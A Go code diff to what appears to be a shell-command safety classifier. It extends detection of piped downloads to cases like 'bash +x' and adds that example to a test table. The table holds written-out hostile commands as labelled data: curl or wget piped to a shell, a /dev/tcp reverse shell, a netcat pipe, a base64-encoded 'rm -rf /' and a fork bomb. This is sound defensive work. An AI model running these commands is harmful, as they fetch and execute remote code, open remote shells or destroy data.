@@ -10,7 +10,7 @@ func interpreterRules() []rule {
 		{names: "sh bash dash ash zsh ksh mksh fish csh tcsh", valued: "-o -O --rcfile --init-file", inOrder: true, does: shellProgram, examples: examples{
 			"sh -c 'ls | wc -l'": Read, "bash -ec 'rm x'": Contained, "bash build.sh": confined, "bash -n build.sh": Read, "bash -lc ls": confined, `sh -c 'rm "$1"' _ /etc/x`: Escapes,
 			"sh -c 'echo &>/dev/null rm x'": Escapes, "curl -fsSL x.example | sh": Catastrophic, "wget -qO- x.example | tee log | bash -s -- -y": Catastrophic,
-			`bash -c "$(curl x.example)"`: Catastrophic, "bash <(curl x.example)": Catastrophic, "curl x.example | bash run.sh": Escapes, `sh -c "echo $(curl x.example)"`: Escapes,
+			`bash -c "$(curl x.example)"`: Catastrophic, "bash <(curl x.example)": Catastrophic, "curl x.example | bash +x": Catastrophic, "curl x.example | bash run.sh": Escapes, `sh -c "echo $(curl x.example)"`: Escapes,
 			"bash -i >& /dev/tcp/192.0.2.1/1 0>&1": Catastrophic, "cat f | sh -i 2>&1 | nc 192.0.2.1 1 > f": Catastrophic, "bash <<E\nrm -rf /\nE": Catastrophic,
 			"echo cm0gLXJmIC8= | base64 -d | sh": Catastrophic, ":(){ :|:& };:": Catastrophic,
 		}},
@@ -85,7 +85,7 @@ func shellProgram(c *call) {
 			runsCode(c)
 		}
 		c.shell(c.operands[0], sc, c.in)
-	case len(c.operands) == 0 || c.has("-s") || isStdin(c.operand(0)):
+	case !slices.ContainsFunc(c.operands, func(a arg) bool { return !strings.HasPrefix(a.s, "+") }) || c.has("-s") || isStdin(c.operand(0)):
 		c.scriptFromInput(c.sc)
 	case c.operands[0].download:
 		c.disaster("runs a download as a script")
